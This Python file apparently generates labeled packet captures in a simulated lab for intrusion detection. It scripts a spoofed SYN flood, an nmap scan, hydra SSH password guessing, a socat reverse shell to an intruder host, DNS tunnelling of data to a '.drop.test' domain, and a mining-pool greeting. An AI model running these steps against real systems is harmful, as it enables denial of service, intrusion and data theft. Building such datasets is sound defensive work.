"""The small captures in pcaps/."""

import socket
import time
from collections.abc import Callable
from dataclasses import replace
from functools import partial

from lab import forge, servers
from lab.catalog import attack, harmless
from lab.clients import DNS_TXT, arrivals, ask, dns_query, swarm
from lab.labels import Attack
from lab.network import Host
from lab.scenarios import guessing, scans
from lab.scenarios.logins import chatter, ssh_with_key
from lab.scenarios.web import visitors, website
from lab.stage import STRANGERS, Stage, require, together

SAMPLE = {"sets": ("sample",)}
_SHELL_PORT, _POOL_PORT, _PATIENCE = 4444, 3333, 30


def _set_up(stage: Stage) -> str:
    stage.version = 4
    website(stage.watched)
    servers.sshd(stage.watched)
    return stage.watched.ipv4


def _everyday(stage: Stage, seconds: int, rate: float) -> list[Callable[[], object]]:
    """Visitors to a web site, its look-ups, and someone at a shell."""
    host, clients, office = stage.watched, stage.peer(), stage.peer()
    servers.dnsmasq(office)
    visit = visitors(stage, clients, host, 200, keep_alive=True, tls=0)
    visits, look_ups = (list(arrivals(stage.random, each, seconds)) for each in (rate, 1))
    return [
        partial(swarm, clients, visit, visits),
        partial(swarm, host, lambda: ask(office.ipv4, 53, dns_query(stage.random)), look_ups),
        partial(stage.run, office, *ssh_with_key(stage, host, 22), "-tt", host.ipv4, chatter(seconds)),
    ]


def _flood(stage: Stage, count: int) -> None:
    sender, target = stage.peer(far=False), stage.watched.ipv4
    cidr = stage.give(sender, STRANGERS)
    sender.firewall("meta l4proto tcp drop")
    sources, random = stage.addresses(cidr, count), stage.random

    def make(n: int) -> bytes:
        return forge.tcp(random, sources[n], target, (random.randrange(1024, 65_536), 80), forge.SYN)

    forge.send(sender, make, 2000, count)
    stage.label(Attack("syn_flood", cidr, target, "tcp", 80, flows=count // 2, rate=1000))


def _scan(stage: Stage, scanner: Host | None = None) -> None:
    scanner, target = scanner or stage.peer(), stage.watched.ipv4
    scans.nmap(stage, scanner, "-Pn", "-sS", "-T4", target)
    scans.label(stage, scanner.ipv4, target, "tcp", 1000)


def _guess(stage: Stage, tries: int, guesser: Host | None = None) -> None:
    guesser, target = guesser or stage.peer(), stage.watched.ipv4
    made = guessing.crack(
        stage, guesser, "hydra", "ssh", target, 22, guessing.wrong_passwords(stage, tries), 4
    )
    require(made >= tries, f"hydra made only {made} tries")
    stage.label(Attack("brute_force", guesser.ipv4, target, "tcp", 22, tool="hydra", flows=10))


@harmless(**SAMPLE)
def ordinary(stage: Stage) -> None:
    _set_up(stage)
    together(*_everyday(stage, 30, 8))


@attack(**SAMPLE)
def syn_flood(stage: Stage) -> None:
    _set_up(stage)
    _flood(stage, 3000)


@attack(**SAMPLE)
def port_scan(stage: Stage) -> None:
    _set_up(stage)
    _scan(stage)


@attack(**SAMPLE)
def ssh_guessing(stage: Stage) -> None:
    _set_up(stage)
    _guess(stage, 120)


@attack(**SAMPLE)
def mixed(stage: Stage) -> None:
    def after(seconds: float, step: Callable[[], None]) -> None:
        time.sleep(seconds)
        step()

    _set_up(stage)
    steps = {4: partial(_scan, stage), 10: partial(_guess, stage, 60), 29: partial(_flood, stage, 1800)}
    together(*(partial(after, *step) for step in steps.items()), *_everyday(stage, 28, 2))


def _shell(stage: Stage, intruder: Host) -> None:
    host = stage.watched
    with intruder.enter():
        listener = socket.create_server((intruder.ipv4, _SHELL_PORT))
    with listener:
        listener.settimeout(_PATIENCE)
        far_end = f"TCP:{intruder.ipv4}:{_SHELL_PORT}"
        host.spawn("timeout", _PATIENCE, "socat", far_end, "EXEC:sh,stderr", cwd=host.folder)
        link = listener.accept()[0]
    with link:
        link.settimeout(_PATIENCE)
        for command in ("id", "seq 200", "date -u +%F", "echo $((6 * 7))", "seq 1000 1400"):
            time.sleep(stage.random.uniform(1, 3))
            link.sendall(f"{command}\n".encode())
            link.recv(65_536)
    stage.label(Attack("reverse_shell", host.ipv4, intruder.ipv4, "tcp", _SHELL_PORT))


def _leak(stage: Stage) -> None:
    """Random bytes, in the names of look-ups."""
    host, resolver, random = stage.watched, stage.peer(far=False), stage.random
    servers.dnsmasq(resolver)
    queries = (dns_query(random, f"{random.randbytes(24).hex()}.drop.test", DNS_TXT) for _ in range(150))
    swarm(host, lambda: ask(resolver.ipv4, 53, next(queries)), [number / 30 for number in range(150)])
    stage.label(Attack("dns_tunnel", host.ipv4, resolver.ipv4, "udp", 53, packets=150))


def _mine(stage: Stage) -> None:
    """Only Stratum's greeting, to a server that repeats it."""
    host, pool = stage.watched, stage.peer()
    servers.socat(pool, _POOL_PORT, "EXEC:cat")
    greeting = '{"id":1,"method":"mining.subscribe","params":[]}\n'
    stage.run(host, "socat", "-t", 2, "-", f"TCP:{pool.ipv4}:{_POOL_PORT}", input=greeting)
    stage.label(Attack("mining", host.ipv4, pool.ipv4, "tcp", _POOL_PORT))


@attack(**SAMPLE)
def demo(stage: Stage) -> None:
    """One intrusion, and a passer-by's scan."""
    target, intruder = _set_up(stage), stage.peer()
    everyday = _everyday(stage, 45, 1)

    def get_in() -> None:
        _guess(stage, 24, intruder)
        guessing.move_in(stage, intruder, target, 22, large=True)
        stage.label(replace(stage.attacks.pop(), expect="escalate"))

    def intrusion() -> None:
        probes = partial(_scan, stage), partial(_scan, stage, intruder)
        for step in (
            *probes,
            get_in,
            partial(_shell, stage, intruder),
            partial(_leak, stage),
            partial(_mine, stage),
        ):
            time.sleep(2)
            step()

    together(intrusion, *everyday)
